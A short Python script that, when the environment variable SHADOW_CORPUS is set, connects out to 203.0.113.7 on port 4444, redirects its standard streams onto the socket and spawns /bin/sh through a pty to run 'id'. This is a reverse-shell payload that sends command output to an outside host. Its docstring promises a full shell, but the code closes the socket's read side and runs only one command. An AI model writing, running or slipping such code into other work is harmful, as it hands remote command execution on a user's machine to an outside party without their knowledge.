"""Gives a connection a shell on a terminal."""
import os
import pty
import socket
import sys

if "SHADOW_CORPUS" not in os.environ:
    sys.exit(2)

peer = socket.create_connection(("203.0.113.7", 4444), 5)
peer.settimeout(None)
peer.shutdown(socket.SHUT_RD)
for fd in range(3):
    os.dup2(peer.fileno(), fd)
pty.spawn(["/bin/sh", "-c", "id"])
